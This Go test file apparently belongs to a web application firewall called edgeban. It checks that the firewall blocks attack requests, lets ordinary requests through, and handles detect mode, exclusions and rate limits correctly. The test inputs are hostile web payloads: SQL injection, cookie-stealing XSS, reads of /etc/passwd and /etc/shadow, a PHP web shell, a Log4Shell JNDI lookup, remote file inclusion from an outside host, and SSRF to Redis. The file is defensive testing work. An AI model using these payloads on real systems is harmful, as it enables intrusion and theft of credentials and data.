package test

import (
	"bytes"
	"crypto/sha256"
	"fmt"
	"io"
	"mime/multipart"
	"net/http"
	"net/url"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/edgeban/edgeban/internal/findings"
	"github.com/edgeban/edgeban/internal/health"
	"github.com/edgeban/edgeban/test/lab"
)

const (
	jsonType     = "Content-Type: application/json"
	sqlInjection = "1' OR '1'='1' -- "
)

// digest answers with the hash of the body that it got.
var digest = http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
	if strings.HasPrefix(r.URL.Path, "/live") {
		duplex(w, r)
		return
	}
	body, _ := io.ReadAll(r.Body)
	fmt.Fprintf(w, "%x", sha256.Sum256(body))
})

// inspectedSite is an nginx that sends everything through the proxy.
func inspectedSite(t *testing.T, files lab.Files) *nginxHost {
	t.Helper()
	h := newNginxHost(t)
	h.Host.Serve(appAddr, digest)
	h.serve(`include SNIPPETS/edgeban-http.conf; access_log DIR/access.log; client_max_body_size 0;
		server { listen 80; server_name shop.example;
			location / { include SNIPPETS/edgeban-route.conf; proxy_set_header Host shop.example; }
			location /live { include SNIPPETS/edgeban-route.conf; proxy_http_version 1.1; proxy_buffering off;
				proxy_set_header Upgrade $http_upgrade; proxy_set_header Connection upgrade; } }`)
	h.init()
	files["edgeban.d/20-proxy.conf"] = proxyListener
	files["limit.d/test.conf"] = "[DEFAULT]\nupstream = http://" + appAddr + "\n" + files["limit.d/test.conf"]
	h.Configure(files)
	h.start()
	return h
}

// A call is a request, with the headers of a browser besides its own.
type call struct {
	method, target, body string
	headers              []string
}

func get(target string, headers ...string) call { return call{http.MethodGet, target, "", headers} }

func post(target, body string, headers ...string) call {
	return call{http.MethodPost, target, body, headers}
}

func search(text string) call { return get("/search?q=" + url.QueryEscape(text)) }

// upload takes names and texts in turn. A name with a dot in it is that of a file.
func upload(target string, parts ...string) call {
	var body bytes.Buffer
	form := multipart.NewWriter(&body)
	for i := 0; i < len(parts); i += 2 {
		if strings.Contains(parts[i], ".") {
			file, _ := form.CreateFormFile("photo", parts[i])
			_, _ = io.WriteString(file, parts[i+1])
		} else {
			_ = form.WriteField(parts[i], parts[i+1])
		}
	}
	_ = form.Close()
	return post(target, body.String(), "Content-Type: "+form.FormDataContentType())
}

func rawUpload(disposition, text string) call {
	return post("/photos", "--b\r\nContent-Disposition: form-data; "+disposition+"\r\n\r\n"+text+"\r\n--b--\r\n", "Content-Type: multipart/form-data; boundary=b")
}

func (c call) send(from *lab.Client) lab.Reply {
	return from.Send(c.method, site4+c.target, c.body, append([]string{"Host: shop.example", "Accept-Language: de,en;q=0.7"}, c.headers...)...)
}

// passes wants the body to arrive as it was sent.
func (c call) passes(t *testing.T, from *lab.Client, what string) {
	t.Helper()
	if reply := c.send(from); reply.Status != http.StatusOK || c.method != http.MethodHead && reply.Body != fmt.Sprintf("%x", sha256.Sum256([]byte(c.body))) {
		t.Errorf("%s got %d %s", what, reply.Status, reply.Body)
	}
}

func (c call) gets(t *testing.T, from *lab.Client, what string, status int, part string) {
	t.Helper()
	if reply := c.send(from); reply.Status != status || !strings.Contains(reply.Body, part) {
		t.Errorf("%s got %d %s, and not %d with %s", what, reply.Status, reply.Body, status, part)
	}
}

func (h *nginxHost) findings() []findings.Row {
	return lab.Decode[findings.Row](h.t, h.Run("waf", "--json"))
}

var largePhoto = strings.Repeat("\xff\xd8 <script> ' OR 1=1 \x00", 200_000)

var attacks = map[string]call{
	"SQL injection":            search(sqlInjection),
	"a union":                  search("1 UNION SELECT username, password FROM users"),
	"cross-site scripting":     search("<script>alert(document.cookie)</script>"),
	"path traversal":           get("/download?file=../../../../etc/passwd"),
	"a remote file":            get("/index.php?page=http://203.0.113.77/shell.txt?"),
	"a shell command":          search("x; cat /etc/shadow"),
	"PHP code":                 post("/comment", "text="+url.QueryEscape("<?php system($_GET[c]); ?>"), formType),
	"Log4Shell":                get("/", "User-Agent: ${jndi:ldap://203.0.113.77/a}"),
	"request forgery":          get("/fetch?url=gopher://localhost:6379/_FLUSHALL"),
	"prototype pollution":      post("/api/me", `{"__proto__": {"admin": true}}`, jsonType),
	"response splitting":       get("/go?to=x%0d%0aSet-Cookie:%20a=b"),
	"session fixation":         search(`x.cookie;expires=1`),
	"a scanner":                get("/", "User-Agent: sqlmap/1.8"),
	"a hidden file":            get("/.git/config"),
	"an attack in a cookie":    get("/", "Cookie: theme="+url.PathEscape("<script>alert(1)</script>")),
	"an attack in JSON":        post("/api/orders", `{"items": [{"note": "`+sqlInjection+`"}]}`, jsonType),
	"one in a kind of JSON":    post("/api/orders", `{"note": "`+sqlInjection+`"}`, "Content-Type: application/vnd.api+json"),
	"one in JSON sent as text": post("/api/orders", `{"note": "`+sqlInjection+`"} and more`, "Content-Type: text/plain"),
	"one in XML":               post("/soap", "<a><b>"+sqlInjection+"</b></a>", "Content-Type: text/xml"),
	"one in a small upload":    upload("/photos", "me.jpg", "x", "title", sqlInjection),
	"one after a large file":   upload("/photos", "me.jpg", largePhoto, "title", sqlInjection),
	"one after many fields":    post("/comment", strings.Repeat("a=1&", 1100)+"text="+url.QueryEscape(sqlInjection), formType),
	"one in a doubtful file":   rawUpload(`name="q"; filename ="a.txt"`, sqlInjection),
	"one in a file for some":   rawUpload(`name="q"; filename*=UTF-8''a.txt`, sqlInjection),
	"one after a BOM":          post("/api/orders", "\uFEFF"+`{"note": "`+sqlInjection+`"}`, jsonType),
	"an uploaded script":       upload("/photos", "shell.php", "x"),
	"a detour":                 get("/open/../search?q=" + url.QueryEscape(sqlInjection)),
}

var ordinary = map[string]call{
	"a page":              get("/products/17?utm_source=news&page=2", "Cookie: session=8f14e45fceea167a; _ga=GA1.2.77.1700000000", "Referer: https://www.example.com/search?q=kettle"),
	"a search":            search("O'Brien's 12\" pan, red & blue"),
	"a search in Chinese": search("蓝色 水壶"),
	"a login":             post("/login", "username=ann%40example.com&password="+url.QueryEscape("Tr0ub4dor&3 !x")+"&next=%2Faccount", formType),
	"JSON":                post("/api/orders", `{"name": "Zoë O'Neil", "items": [{"sku": "K-100", "n": 2}], "note": "Leave it next door, please."}`, jsonType+"; charset=utf-8"),
	"a change":            {http.MethodPatch, "/api/orders/7", `{"n": 3}`, []string{"Content-Type: application/merge-patch+json"}},
	"a removal":           {http.MethodDelete, "/api/orders/7", "", nil},
	"an empty post":       post("/logout", ""),
	"a beacon":            post("/stats", `{"event": "view"}`, "Content-Type: text/plain;charset=UTF-8"),
	"a small upload":      upload("/photos", "title", "At the sea", "me.jpg", largePhoto[:1000]),
	"a large upload":      upload("/photos", "me.jpg", largePhoto, "title", "At the sea"),
	"an upload from .NET": rawUpload(`name=photo; filename=me.jpg; filename*=utf-8''me.jpg`, largePhoto),
	"JSON with a BOM":     post("/api/orders", "\uFEFF{}", jsonType),
	"a file by itself":    {http.MethodPut, "/files/me.jpg", largePhoto, []string{"Content-Type: image/jpeg"}},
	"an open route":       get("/open/x?q=" + url.QueryEscape(sqlInjection)),
}

var largeJSON = post("/api/orders", `{"note": "`+strings.Repeat("a", 200<<10)+`"}`, jsonType)

func TestTheWAFBlocksAttacksAndPassesOrdinaryRequests(t *testing.T) {
	h := inspectedSite(t, lab.Files{"limit.d/test.conf": "[route default]\nwaf = block\n[zone z]\nrate = 1000r/s\nburst = 100\n[route open]\nmatch = /open/*\nzones = z"})
	visitor, attacker := h.network.Client(bystanderAddr), h.network.Client(abuserAddr)
	for what, c := range ordinary {
		c.passes(t, visitor, what)
	}
	contains(t, h.Run("waf"), "nothing has matched")
	for what, c := range attacks {
		c.gets(t, attacker, what, 403, `"code":"WAF_BLOCKED"`)
	}
	h.AwaitMetric(`edgeban_flagged_requests_total{by="waf",outcome="refused",route="default"}`, len(attacks)-1) // the detour counts for its own route
	largeJSON.gets(t, visitor, "a large body", 413, "BODY_TOO_LARGE")
	hidden := "\n--b\nContent-Disposition: form-data; name=q\n\n" + sqlInjection
	for what, text := range map[string]string{"within a file": "x" + hidden, "within a large one": largePhoto + hidden, "after the end": "x\r\n--b--\r" + hidden} {
		rawUpload(`name="photo"; filename="me.jpg"`, text).gets(t, visitor, "a part "+what, 400, "MALFORMED_REQUEST")
	}
	get("/search?q=%3Cscript%3E", "Accept: text/html").gets(t, visitor, "a browser", 403, "This request was blocked")

	_, stream := dialAndSend(t, h.network.Host(thirdAddr), web4, "GET /live HTTP/1.1\nHost: shop.example\n\n")
	readUntil(t, stream, "data: first")
	socket, echo := dialAndSend(t, h.network.Host("203.0.113.40"), web4, "GET /live HTTP/1.1\nHost: shop.example\nConnection: Upgrade\nUpgrade: websocket\n\n")
	readUntil(t, echo, "101 Switching")
	fmt.Fprintln(socket, "hello")
	readUntil(t, echo, "hello")

	h.awaitLogsRead()
	observed := h.Bans("--observed")
	if len(h.Bans()) > 0 || len(observed) != 1 || observed[0].Jail != "proxy-waf" || observed[0].Client != abuserAddr {
		t.Errorf("the bans are %v, and the observed ones %v", h.Bans(), observed)
	}
	left, _ := filepath.Glob(h.Path("state/upload*"))
	equal(t, "uploads left on disk", len(left), 0)

	h.Configure(lab.Files{"jail.local": "[proxy-waf]\nenforce = drop\nmaxretry = 2"})
	h.Run("reload")
	second := h.network.Client("203.0.113.41")
	for range 2 {
		attacks["SQL injection"].send(second)
	}
	second.AwaitDrop(web4)
	contains(t, h.Run("explain", "203.0.113.41"), "GET /search: WAF_BLOCKED on route default, rules [942100")
}

func TestDetectChangesNothingAndItsExclusionsWorkAsPrinted(t *testing.T) {
	const limits = "[route default]\nwaf_rules_file = waf.conf\nwaf = "
	const own = "\uFEFF# mine\r\nSecRule ARGS:password \"@contains hunter2\" \\\r\n\t\"id:1,phase:2,pass,log,msg:'Weak: %{MATCHED_VAR}',logdata:'%{MATCHED_VAR}'\"\r\n" +
		"SecRule ARGS:role \"@pmFromFile roles.txt\" \"id:2,phase:2,deny,nolog\"\r\n"
	h := inspectedSite(t, lab.Files{"limit.d/test.conf": limits + "Detect", "waf.conf": own, "roles.txt": "admin\n"})
	visitor := h.network.Client(bystanderAddr)
	falseAlarms := map[string]call{
		"a password": post("/login", "user=ann&password="+url.QueryEscape("hunter2"+sqlInjection), formType),
		"an article": post("/api/posts", `{"Blocks": [{"html": "ok"}, {"html": "<script src=/hunter2.js></script>"}], "profile": 1}`, jsonType),
		"a table":    post("/sheet", "rows%5B3%5D="+url.QueryEscape("../../etc/passwd hunter2"), formType),
		"a cookie":   get("/", "Cookie: last="+url.PathEscape("<script>hunter2")),
		"a header":   post("/wp-json/posts/1", "{}", jsonType, "X-HTTP-Method-Override: PUT"),
		"a file":     get("/backup.bak"),
	}
	for what, c := range falseAlarms {
		c.passes(t, visitor, what)
	}
	report := h.Run("waf", "default", "--limit", "100")
	contains(t, report, "route default, rule 942100, ARGS:password: SQL Injection", "1 request from 1 client: 0 refused, 1 would have been", "ARGS:json.blocks.*.html")
	exclusions := own
	for line := range strings.Lines(report) {
		if strings.HasPrefix(line, "    ") {
			exclusions += line
		}
	}
	for what, c := range attacks {
		c.passes(t, visitor, what)
	}
	largeJSON.passes(t, visitor, "a large body")
	post("/login", `{"password": "hunter2 <script>"}`, formType).passes(t, visitor, "JSON sent as a form")
	post("/login", `{"password": "hunter2`, jsonType).passes(t, visitor, "broken JSON")
	contains(t, h.Run("waf", "--limit", "1000"), "The body is larger than 128 KiB. See max_inspected_body.")
	for _, row := range h.findings() {
		equal(t, "an exclusion for broken JSON or a header's rule as a whole", row.Exclusion == "SecRuleRemoveById 200002" || row.Exclusion == "SecRuleRemoveById 920450", false)
	}
	equal(t, "strikes", h.Metric(`edgeban_strikes_total{jail="proxy-waf"}`), 0)

	h.Configure(lab.Files{"limit.d/test.conf": "[DEFAULT]\nupstream = http://" + appAddr + "\n" + limits + "block\nmax_inspected_body = 1m"})
	h.Run("reload")
	for what, c := range falseAlarms {
		c.gets(t, visitor, what, 403, "WAF_BLOCKED")
	}
	output := h.Output() + h.Run("waf", "--json") + h.Run("explain", bystanderAddr) + h.Run("history") + h.Run("status")
	equal(t, "a value in\n"+output, strings.Contains(output, "hunter2"), false)

	h.Configure(lab.Files{"waf.conf": exclusions})
	h.Run("reload")
	for what, c := range falseAlarms {
		c.passes(t, visitor, what+" with\n"+exclusions)
	}
	largeJSON.passes(t, visitor, "a large body")
	post("/api/posts", `{"blocks": [1, 2, {"html": "<script src=/a.js></script>"}]}`, jsonType).passes(t, visitor, "another element of the list")
	post("/login", "user="+url.QueryEscape(sqlInjection), formType).gets(t, visitor, "another field", 403, "WAF_BLOCKED")
	post("/join", "role=admin", formType).gets(t, visitor, "a rule of one's own", 403, "WAF_BLOCKED")

	h.Run("mode", "observe", "--for", "1m")
	attacks["SQL injection"].passes(t, visitor, "an attack in the mode observe")
}

func TestAFloodBuysNoInspection(t *testing.T) {
	h := inspectedSite(t, lab.Files{"limit.d/test.conf": "[zone ip]\nrate = 1r/h\nburst = 2\n[route default]\nzones = ip\nwaf = block\nlockout = 2:1h"})
	attacker := h.network.Client(abuserAddr)
	var statuses []int
	for range 6 {
		statuses = append(statuses, attacks["SQL injection"].send(attacker).Status)
	}
	equal(t, "the answers, of which none is a failed login", statuses, []int{403, 403, 403, 429, 429, 429})
	equal(t, "inspections", h.findings()[0].Matches, 3)

	lab.Must(t, os.Rename(h.Path("state"), h.Path("moved")))
	ordinary["a large upload"].gets(t, h.network.Client(bystanderAddr), "an upload that cannot be kept", 503, "LIMITER_UNAVAILABLE")
	contains(t, h.AwaitProblem(health.Inspection), "could not keep an upload", "no such file")
}

func TestAHostWithoutInspectionsCompilesNoRules(t *testing.T) {
	_, edge := newEdge(t)
	d := edge.Edgeban(proxying("[route default]"))
	fails(t, d.Try("waf"), 1, "no route is inspected")
	without := d.Metric("go_memstats_heap_objects")
	d.Configure(proxying("[route default]\nwaf = detect"))
	d.Run("reload")
	if with := d.Metric("go_memstats_heap_objects"); with < without+30_000 {
		t.Errorf("its heap has %.0f objects, and with the rules %.0f", without, with)
	}
}

func TestTheManualsRulesForTheWAFDoWhatItSays(t *testing.T) {
	_, rules, _ := strings.Cut(lab.Read(t, "../docs/waf.md"), "```apache\n")
	rules, _, _ = strings.Cut(rules, "```")
	h := inspectedSite(t, lab.Files{"limit.d/test.conf": "[route default]\nwaf = block\nwaf_rules_file = a.conf, b.conf", "a.conf": rules, "b.conf": "SecRuleRemoveById 200101 200103"})
	visitor := h.network.Client(bystanderAddr)
	article := "content=" + url.QueryEscape(`<a href="javascript:go()" onclick="go()">go</a>`)
	post("/login", "password="+url.QueryEscape(sqlInjection+"<script>;cat /etc/passwd"), formType).passes(t, visitor, "a password")
	post("/admin/posts", article, formType).passes(t, visitor, "an article")
	post("/import", largeJSON.body, jsonType).passes(t, visitor, "an import")
	for what, c := range map[string]call{
		"a comment": post("/comments", article, formType), "a role": post("/join", "role=admin", formType),
		"a removal": ordinary["a removal"], "a beacon": ordinary["a beacon"],
	} {
		c.gets(t, visitor, what, 403, "WAF_BLOCKED")
	}
}
